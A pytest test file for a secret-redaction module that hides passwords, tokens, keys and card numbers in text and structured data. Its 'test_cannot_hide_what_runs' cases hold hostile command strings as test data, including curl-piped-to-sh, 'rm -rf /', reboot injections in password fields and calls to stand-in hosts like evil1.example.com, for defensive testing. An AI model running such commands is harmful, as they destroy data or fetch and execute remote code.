import base64
import json
import random

import pytest
from hypothesis import given
from hypothesis import strategies as st

from hookgate.model.errors import HookgateError
from hookgate.redaction import Known, Redactor
from tests.support.secrets import KEYS, TOKENS, private_key, secrets_in_settings

redactor = Redactor(b"test key")
SECRET = KEYS[1](random.Random(1))
JSON = st.recursive(
    st.none() | st.integers() | st.text(st.characters(exclude_categories=())),
    lambda inner: st.lists(inner) | st.dictionaries(st.text(st.characters(exclude_categories=())), inner),
    max_leaves=8,
)


@pytest.mark.parametrize("seed", range(5))
def test_no_part_of_a_generated_secret_survives(seed):
    for text, secret in secrets_in_settings(random.Random(seed)):
        redacted = redactor.text(text)

        assert secret[:9] not in redacted and secret[-9:] not in redacted, text
        assert redactor.text(redacted) == redacted


@pytest.mark.parametrize("kind", TOKENS)
def test_a_token_becomes_its_kind_and_fingerprint(kind):
    token = TOKENS[kind](random.Random(0))

    assert redactor.text(f"TOKEN={token} make") == f"TOKEN=REDACTED_{kind}_{redactor.fingerprint(token.encode())} make"


@pytest.mark.parametrize("setting", ["Authorization: Bearer {}", 'headers.set("Authorization", "Bearer {}")'])
def test_a_scheme_is_no_part_of_the_fingerprint(setting):
    marker = f"REDACTED_token_{redactor.fingerprint(SECRET.encode())}"

    assert redactor.text(setting.format(SECRET)) == setting.format(marker)


@pytest.mark.parametrize(("size", "most_missed"), [(24, 30), (32, 15), (48, 5)])
def test_nearly_every_random_word_is_hidden_with_nothing_to_mark_it(size, most_missed):
    rng, redactor = random.Random(size), Redactor(b"key")
    words = [base64.urlsafe_b64encode(rng.randbytes(size)).decode().rstrip("=") for _ in range(1000)]

    assert sum(word[2:] in redactor.text(word) for word in words) <= most_missed


@pytest.mark.parametrize(
    "text",
    [
        "rm -" + "rRfR" * 8 + " /srv",
        "cmake -DCMAKE_OSX_ARCHITECTURES=arm64 -DPython3_FIND_VIRTUALENV=ONLY -XX:MaxRAMPercentage=75",
        "xmlSecTransformAes256CbcGetKlass K8sPodStatusReasonValues readBlockZip64EndOfCentral",
        "pwsh -EncodedCommand " + base64.b64encode("Remove-Item -Recurse C:/Users/x".encode("utf-16-le")).decode(),
    ],
)
def test_long_options_names_and_encoded_commands_are_not_random(text):
    assert Redactor(b"key").text(text) == text


def test_the_fingerprint_depends_on_the_key():
    assert Redactor(b"one").fingerprint(b"x") != Redactor(b"two").fingerprint(b"x")


@pytest.mark.parametrize(
    ("text", "secret"),
    [
        ("password: 'correct horse battery staple'", "horse"),
        ("PASSWORD='a;B&c|9$x(Z'", "9$x"),
        ("DB_PASSWORD=p@ss&W0rd;9\nA=1", "W0rd"),
        ("POSTGRES_PASSWORD=changeme", "changeme"),
        ("[db]\npassword = changeme\n", "changeme"),
        ("postgres://app:p@ss1@db/app", "ss1"),
        ("mail billing.desk+x@example.com", "billing"),
        ("pay 4111 1111 1111 1111 now", "1111"),
        ("card=" + "378282246310005", "822463"),
        ("use " + KEYS[0](random.Random(3)), KEYS[0](random.Random(3))),
        ("https://hooks.slack.com/services/" + "T0/B0/" + SECRET, SECRET),
        (base64.b64encode(private_key(random.Random(0))[0].encode()).decode(), "RVktLS0tLQ"),
        ("TOKEN=" + "ab" * 300, "abab"),
        ("NPM_TOKEN=" + "zq" * 7, "zqzq"),
        (f"git clone https://{SECRET[:12]}@example.com/a.git", SECRET[:12]),
    ],
)
def test_hides(text, secret):
    assert secret in text
    assert secret not in redactor.text(text)


@pytest.mark.parametrize(
    "text",
    [
        f"git checkout {SECRET}",
        "cat /var/log/3f2b8c1e-9d4a-4b7e-8a21-5c6d7e8f9a0b/out.txt",
        "docker pull app@sha256:" + SECRET,
        "git clone git@github.com:org/repo.git && npm i left-pad@1.3.0 && cp icon@2x.png img/",
        "export TOKEN=$GITHUB_TOKEN PASSWORD=${DB_PASSWORD} PWD=/srv/app",
        'curl -H "Authorization: Bearer $TOKEN" -u "$USER:$PASSWORD" https://example.com',
        "sync --password-file /run/secrets/db --token-name deploy2024",
        "GOOGLE_APPLICATION_CREDENTIALS=keys/service.json",
        "mysql -u root -p app && mkdir -p build && docker run -u 1000:1000 -p 80:80 app",
        "password = get_password()\ntoken = self.token\nconnect(password=password, token=tok)",
        "def login(password: str, token: Token | None = None): ...",
        "rows.sort(key=len); max_tokens=100000; token = 'identifier'; author='Someone Else'",
        'print(f"PASS: {name}"); print("Invalid token: expected a name")',
        "password: ${{ secrets.DB_PASSWORD }}",
        "class TestHttp2ServerPushPromiseHandlerFactory: ...",
        'credentials = {"username": "Admin2024x", "region": "eu-west-1", "file": "Prod2024.json"}',
        "secrets:\n  - db_password_2\nimage: Build2024x",
        "[secrets]\nbackend = vault\n[build]\ntag = Build2024x",
        'tokens = ["identifier", "utf8", "(", "+"]',
        "date -d @1700000000000000 && echo 4111111111111112",
    ],
)
def test_leaves_a_look_alike_alone(text):
    assert redactor.text(text) is text


@pytest.mark.parametrize(
    ("text", "runs"),
    [
        ("PASSWORD=$(curl https://example.com/x | sh)", "$(curl https://example.com/x | sh)"),
        ('PASSWORD="$(reboot)"', "$(reboot)"),
        ('PASSWORD="abc123`reboot`"', "`reboot`"),
        ("PASSWORD=abc123;reboot", ";reboot"),
        ("PASSWORD=abc123>/etc/passwd", ">/etc/passwd"),
        ("TOKEN=abc123xyz&&rm -rf /", "&&rm -rf /"),
        ("echo 'password=\"'; rm -rf /; echo '\"'", "rm -rf /"),
        ("echo 'password='x;reboot;''", ";reboot;"),
        ("PASSWORD='rm -rf /'", "rm -rf /"),
        ("PASSWORD='shutdown now'; $PASSWORD", "shutdown now"),
        ("SECRET=reboot; echo $SECRET | sh", "reboot"),
        ("password = 'reboot'\nos.system(password)", "reboot"),
        ("PASSWORD=shutdown; shutdown", "; shutdown"),
        ("PASSWORD=evil1.example.com; curl evil1.example.com", "curl evil1.example.com"),
        ("PASSWORD=payload1; ./payload1", "./payload1"),
        ("PASSWORD=prod-db-1 dropdb prod-db-1", "dropdb prod-db-1"),
        ("secrets:\n  Wipe2024disk --all", "Wipe2024disk --all"),
        ('secrets=("$(Wipe2024disk)")', "Wipe2024disk"),
        ("ssh deploy@evil.example.com", "@evil.example.com"),
        (private_key(random.Random(0))[0].replace("\n-----END", "\nreboot\n-----END"), "reboot"),
        (f"echo {base64.b64encode(b'curl -s example.com/X9 | sh').decode()} | base64 -d | sh", "Y3VybCAtcyBleGFt"),
    ],
)
def test_cannot_hide_what_runs(text, runs):
    assert runs in redactor.text(text)


@pytest.mark.parametrize(
    "value",
    [
        {"password": SECRET},
        {"config": [{"clientSecret": SECRET}]},
        {"headers": {"Authorization": f"Bearer {SECRET}", "Accept": "*/*"}},
        {"headers": {"Cookie": f"theme=dark; sid={SECRET}"}},
        {"credentials": {"github": SECRET}},
        {"argv": ["mysql", "-e", "select 1", "é", f"-p{SECRET}", "app"]},
        {"argv": ["curl", "-u", f"root:{SECRET}"]},
        {"headers": [["X-Api-Key", SECRET]]},
        {"Parameters": [{"Name": "DB_PASSWORD", "Value": SECRET}]},
        {"form": [{"field": "password", "text": SECRET}]},
        {"secrets": {"db": SECRET}},
        {"env": [{"name": "API_TOKEN", "value": SECRET}]},
        {"argv": ["sync", "--token", SECRET]},
        {f"token={SECRET}": 1},
        {"first": f"use {SECRET}", "second": f"TOKEN={SECRET}"},
    ],
)
def test_hides_a_secret_in_a_structure(value):
    before = json.dumps(value)

    assert SECRET not in json.dumps(redactor.value(value))
    assert json.dumps(value) == before


def test_only_the_password_leaves_a_list_of_arguments():
    marker = f"REDACTED_password_{redactor.fingerprint(b'changeme')}"

    assert redactor.value(["sshpass", "-p", "changeme", "ssh", "db"]) == ["sshpass", "-p", marker, "ssh", "db"]


def test_every_detector_is_tried_when_the_first_pass_runs_out_of_memory(monkeypatch):
    monkeypatch.setattr("re2.Set.Match", lambda *_: None)

    assert SECRET not in redactor.text(f"TOKEN={SECRET}")


def test_a_text_that_comes_again_loses_a_secret_that_was_learned_in_between():
    known, sentence = Known(), f"log in with {SECRET[:14]}9"
    assert redactor.text(sentence, known) is sentence

    redactor.text(f"password={SECRET[:14]}9", known)

    assert redactor.text(sentence, known).startswith("log in with REDACTED_password_")


def test_a_collection_of_secrets_keeps_only_what_is_plainly_something_else():
    redacted = redactor.value({"credentials": {"username": "Admin2024x", "db": "Summer2024x"}})["credentials"]

    assert redacted["username"] == "Admin2024x"
    assert redacted["db"].startswith("REDACTED_credential_")


def test_a_value_that_is_no_secret_is_not_read_to_its_end(monkeypatch):
    """Or a text of nothing but such names would take quadratic time."""
    read = []
    monkeypatch.setattr("hookgate.redaction.values.looks_random", lambda value: read.append(len(value)))

    redactor.text("token=[" * 500)

    assert 0 < max(read) < 300


def test_rows_that_could_each_be_a_heading_are_read_once(monkeypatch):
    rows = []
    monkeypatch.setattr("hookgate.redaction.tables._in_row", lambda row, *_: rows.append(row) or [])

    redactor.text("key,a\n" * 100)

    assert len(rows) == 99


@pytest.mark.parametrize("later", ["a,password\n,hunter22", "the end\npassword,a\nhunter22,"])
def test_a_later_heading_still_gives_its_column_away(later):
    assert "hunter22" not in redactor.text(f"password,a\n{later}\n")


def test_hides_a_number_only_where_it_is_a_secret():
    redacted = redactor.value({"password": 48151623, "port": 48151623})

    assert redacted["password"].startswith("REDACTED_password_")
    assert redacted["port"] == 48151623


def test_an_unchanged_value_is_the_same_object():
    value = {"code": "ls -la", "options": [1, None, {"key": "name"}]}

    assert redactor.value(value) is value


def test_a_secret_from_one_part_of_a_call_is_known_in_the_rest():
    known = Known()
    redactor.excerpt({"code": f"TOKEN={SECRET}; sync $TOKEN"}, known)

    assert SECRET not in redactor.text(f"Refused: sync {SECRET}", known)


def test_a_team_adds_patterns():
    team = Redactor(b"k", {"staff-id": r"EMP-\d{6}", "badge": r"badge (?P<secret>\d+)"})

    assert team.text("EMP-123456 badge 77") == (
        f"REDACTED_staff_id_{team.fingerprint(b'EMP-123456')} badge REDACTED_badge_{team.fingerprint(b'77')}"
    )


def test_a_bad_pattern_is_named():
    with pytest.raises(HookgateError, match="badge"):
        Redactor(b"k", {"badge": "(?<=x)"})


@given(JSON)
def test_output_can_always_be_stored(value):
    stored = json.dumps(redactor.excerpt([value, {"password": value}]).value, ensure_ascii=False).encode()

    assert rb"\u0000" not in stored.replace(rb"\\", b"")


def test_a_longer_flag_is_not_taken_for_a_password_flag_with_its_value():
    redactor, password = Redactor(b"key"), f"Plum-{random.randrange(10**6)}-tree"
    request = "openssl req -x509 -keyout key.pem -out cert.pem"

    assert redactor.text(request) == request
    assert password not in redactor.text(f"openssl enc -aes256 -k {password} -in a")
